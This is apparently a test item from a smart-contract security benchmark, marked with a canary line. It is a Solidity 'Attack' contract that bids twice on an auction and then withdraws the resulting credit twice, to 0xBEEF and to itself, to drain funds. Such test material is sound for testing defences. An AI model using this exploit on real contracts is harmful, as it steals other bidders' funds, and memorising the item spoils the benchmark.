// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface Auction {
    function bid() external payable;
    function withdraw(address to) external;
    function minimumBid() external view returns (uint256);
}

// Beats its own bid, and withdraws the credit twice: to another address, and then to itself.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 3) return;
        Auction auction = Auction(target);
        auction.bid{value: auction.minimumBid()}();
        auction.bid{value: auction.minimumBid()}();
        auction.withdraw(address(0xBEEF));
        auction.withdraw(address(this));
    }

    receive() external payable {}
}
